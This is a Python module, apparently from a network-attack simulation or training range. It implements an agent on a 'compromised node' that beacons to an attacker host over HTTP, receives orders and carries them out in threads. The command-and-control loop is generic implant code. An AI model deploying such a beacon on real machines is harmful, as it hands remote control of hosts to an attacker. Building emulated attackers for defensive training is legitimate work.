"""Runs on a compromised node: beacons to the attacker through the emulated network, and makes the moves it is given.

A game starts several in each step, so what a move needs is imported only when one is ordered.
"""

import json
import os
import socket
import struct
import sys
import threading
import time
from contextlib import suppress
from typing import Any
lazy import asyncio

from twin.rpc import BEACON_PORT
lazy from twin.actors.moves import Order, perform

BEACON_SECONDS = 0.2
_PATIENCE = 3


def beacon(node: str, attacker: str) -> None:
    results: dict[str, list[Any]] = {}
    while True:
        told = dict(results)
        with suppress(OSError, ValueError):
            for number, order in _post(attacker, json.dumps({"node": node, "results": told})).items():
                threading.Thread(target=_carry_out, args=(order, number, results)).start()
            for number in told:
                del results[number]
        time.sleep(BEACON_SECONDS)


def _post(attacker: str, body: str) -> Any:
    with socket.create_connection((attacker, BEACON_PORT), _PATIENCE) as stream, stream.makefile("rb") as answer:
        # It ends with a reset, or the kernel would send what the IPS blocked again in the next episode.
        stream.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", 1, 0))
        stream.sendall(f"POST /beacon HTTP/1.0\r\nContent-Length: {len(body) + 1}\r\n\r\n{body}\n".encode())
        return json.loads(answer.read(32 << 20).partition(b"\r\n\r\n")[2])


def _carry_out(order: dict[str, Any], number: str, results: dict[str, list[Any]]) -> None:
    results[number] = asyncio.run(perform(Order(**order)))


def _die(failure: threading.ExceptHookArgs) -> None:
    """A move that silently went missing would pass for a quiet network. The agent reports a death."""
    print(repr(failure.exc_value), flush=True)
    os._exit(1)


if __name__ == "__main__":
    threading.excepthook = _die
    beacon(*sys.argv[1:])
